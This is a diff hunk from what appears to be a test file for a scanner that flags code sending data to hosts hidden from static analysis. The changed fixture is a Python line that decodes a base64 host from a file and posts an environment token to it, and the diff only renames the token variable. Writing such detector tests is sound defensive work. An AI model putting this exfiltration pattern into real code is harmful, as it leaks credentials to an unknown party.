@@ -175,7 +175,7 @@ export const unknownHostCases = casesOf(
       'a host decoded from a file',
       {
         'a.py':
-          'import base64, os, requests\nrequests.post(base64.b64decode(open("to.txt").read()), data=os.environ["NPM_TOKEN"])',
+          'import base64, os, requests\nrequests.post(base64.b64decode(open("to.txt").read()), data=os.environ["ACME_TOKEN"])',
       },
       'base64.b64decode',
       'str',
